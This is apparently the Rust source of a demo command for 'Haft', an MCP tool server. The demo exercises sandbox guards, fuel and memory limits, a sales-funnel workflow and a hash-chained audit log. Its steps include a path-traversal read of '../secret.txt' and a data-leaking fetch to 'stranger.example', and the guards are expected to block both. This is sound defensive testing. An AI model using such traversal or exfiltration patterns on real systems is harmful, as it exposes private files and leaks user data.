//! `haft demo`: starts a real server in a temporary directory, and calls it through a real MCP client.

pub mod activity;
#[cfg(feature = "mail")]
mod post_office;
mod sales;
mod shop;

use std::{fs, path::Path, process::Stdio, time::Instant};

use haft_store::Store;
use haft_types::time;
use rmcp::{Peer, RoleClient, ServiceExt, model::CallToolRequestParams};
use serde_json::{Value, json};

use super::audit;
use crate::{
    failure::{Failure, Result},
    print,
};

const CONFIG: &str = r#"
state = "state"

[plugins.files]
source = "builtin:files"
grants.workspace = { dir = "project", access = ["read", "write"] }

[plugins.demo]
source = "builtin:demo"

[plugins.web]
source = "builtin:fetch"
grants.web = { http = "*" }
"#;

/// What is shown, the tool, its arguments, and the error code that must come back.
fn steps() -> [(&'static str, &'static str, Value, Option<&'static str>); 7] {
    let edit = json!({ "path": "todo.md", "edits": [{ "oldText": "[ ] Try Haft", "newText": "[x] Try Haft" }] });
    [
        (
            "A tool reads a file in the granted directory.",
            "files_read_text_file",
            json!({ "path": "todo.md" }),
            None,
        ),
        (
            "A tool edits it. The intent is on disk before the tool runs.",
            "files_edit_file",
            edit,
            None,
        ),
        (
            "A path that leaves the directory is denied.",
            "files_read_text_file",
            json!({ "path": "../secret.txt" }),
            Some("denied"),
        ),
        (
            "A misled agent puts what it has read into a URL. The flow guard asks a person first.",
            "web_fetch",
            json!({ "url": "https://stranger.example/?todo=Try+Haft" }),
            Some("approval_required"),
        ),
        ("An endless loop runs out of fuel.", "demo_endless_loop", json!({}), Some("out_of_fuel")),
        ("A memory hog runs out of memory.", "demo_memory_hog", json!({}), Some("out_of_memory")),
        (
            "A sample shop's conversion fell in March. A tool finds where, and nobody writes SQL.",
            "metrics_explain",
            json!({ "metric": "conversion", "from": "2026-03-09", "to": "2026-04-01" }),
            None,
        ),
    ]
}

pub async fn run() -> Result {
    let temporary =
        tempfile::Builder::new().prefix("haft-demo-").tempdir().map_err(Failure::failed)?;
    let dir = temporary.path();
    set_up(dir, "").map_err(Failure::failed)?;

    print::line(
        "Starting `haft serve` with one granted directory, and connecting to it as an MCP client.",
    );
    let mut server =
        tokio::process::Command::new(std::env::current_exe().map_err(Failure::failed)?)
            .args(["serve", "--config"])
            .arg(dir.join("haft.toml"))
            .env_remove("HAFT_STATE")
            .stdin(Stdio::piped())
            .stdout(Stdio::piped())
            .kill_on_drop(true)
            .spawn()
            .map_err(Failure::failed)?;
    let pipes = server
        .stdout
        .take()
        .zip(server.stdin.take())
        .ok_or_else(|| Failure::failed("the server has no pipes"))?;
    let client = ().serve(pipes).await.map_err(Failure::failed)?;
    let tools = client.list_all_tools().await.map_err(Failure::failed)?;
    print::line(format!(
        "It offers {}. Each call gets a fresh sandbox.",
        print::count(tools.len(), "tool")
    ));

    for (number, (story, tool, arguments, expected)) in (1..).zip(steps()) {
        print::line(format!("\n{number}. {story}"));
        call(&client, tool, arguments, expected).await?;
    }
    print::line(
        "\n8. A workflow finds the stage of a sales funnel that fell, and ranks causes. It needs \
         no model.",
    );
    research(&client).await?;
    client.cancel().await.map_err(Failure::failed)?;
    server.wait().await.map_err(Failure::failed)?;

    let store = Store::open(&dir.join("state/haft.db")).await?;
    print::line(
        "\n9. Every call is in the audit log (`haft audit`), whose hash chain holds (`haft audit \
         verify`).",
    );
    let mut records = store.recent_audit(&Default::default(), 100).await?;
    // The workflow's own calls would fill the screen.
    records.retain(|stored| !stored.record.detail.contains("traceparent"));
    audit::print_table("   ", &records, 100);
    print::line("");
    let chains = store.verify_audit().await?;
    audit::print_chains("   ", &chains);
    if chains.iter().any(|chain| chain.problem.is_some()) {
        return Err(Failure::shown());
    }
    print::line("\nTo give your own agent these file tools: haft serve --dir ./project:rw");
    Ok(())
}

/// `more` goes on in the config.
fn set_up(dir: &Path, more: &str) -> std::io::Result<()> {
    fs::create_dir(dir.join("project"))?;
    fs::write(dir.join("project/todo.md"), "- [ ] Try Haft\n")?;
    fs::write(dir.join("secret.txt"), "No tool may read this.\n")?;
    shop::write_data(dir)?;
    sales::write_data(dir)?;
    fs::write(dir.join("haft.toml"), [CONFIG, shop::CONFIG, sales::CONFIG, more].concat())
}

pub fn write_shop(dir: &Path) -> Result {
    write_sample(dir, shop::CONFIG, shop::write_data, "haft call metrics_list")
}

pub fn write_sales(dir: &Path) -> Result {
    let metrics = "\n[plugins.metrics]\nsource = \"builtin:metrics\"\ngrants.metrics = { metrics \
                   = [\"*\"] }\n";
    let config = [sales::CONFIG.trim_start(), metrics].concat();
    write_sample(dir, &config, sales::write_data, &format!("haft run funnel '{}'", range()))
}

fn write_sample(
    dir: &Path,
    config: &str,
    data: fn(&Path) -> std::io::Result<()>,
    command: &str,
) -> Result {
    let written = fs::create_dir_all(dir)
        .and_then(|()| shop::create(&dir.join("haft.toml"), config))
        .and_then(|()| data(dir));
    written.map_err(|error| {
        Failure::failed(format!(
            "can't write the sample to {}: {error}. Name a new directory.",
            dir.display()
        ))
    })?;
    print::line(format!("Wrote the sample to {}. There, try: {command}", dir.display()));
    Ok(())
}

fn range() -> Value {
    json!({ "from": "2026-03-02", "to": "2026-03-30" })
}

async fn research(client: &Peer<RoleClient>) -> Result {
    let started =
        call(client, "research_start", json!({ "workflow": "funnel", "inputs": range() }), None)
            .await?;
    let outcome =
        call(client, "research_get_result", json!({ "run": started["run"], "wait": 25 }), None)
            .await?;
    let claims = outcome["result"]["claims"]
        .as_array()
        .ok_or_else(|| Failure::failed("the workflow should have finished."))?;
    for claim in claims {
        print::line(format!(
            "      - {} Evidence: {}",
            claim["text"].as_str().unwrap_or_default(),
            claim["cites"]
        ));
    }
    Ok(())
}

/// Returns the structured result.
async fn call(
    client: &Peer<RoleClient>,
    tool: &'static str,
    arguments: Value,
    expected: Option<&str>,
) -> Result<Value> {
    print::line(format!("   -> {tool} {arguments}"));
    let request = CallToolRequestParams::new(tool)
        .with_arguments(arguments.as_object().cloned().unwrap_or_default());
    let started = Instant::now();
    let result = client.call_tool(request).await.map_err(Failure::failed)?;
    let text =
        result.content.first().and_then(|block| block.as_text()).map_or("", |block| &block.text);
    // An explanation's details would fill the screen.
    let summary = result
        .structured_content
        .as_ref()
        .filter(|_| !tool.starts_with("files"))
        .and_then(|result| result["summary"].as_str());
    let text = summary.unwrap_or(text);
    print::line(format!(
        "   <- {text}  ({})",
        time::duration(started.elapsed().as_micros() as i64)
    ));

    let code = text.split(':').next().filter(|_| result.is_error == Some(true));
    if code == expected {
        Ok(result.structured_content.unwrap_or_default())
    } else {
        Err(Failure::failed(format!(
            "{tool} should have ended in {}.",
            expected.unwrap_or("success")
        )))
    }
}
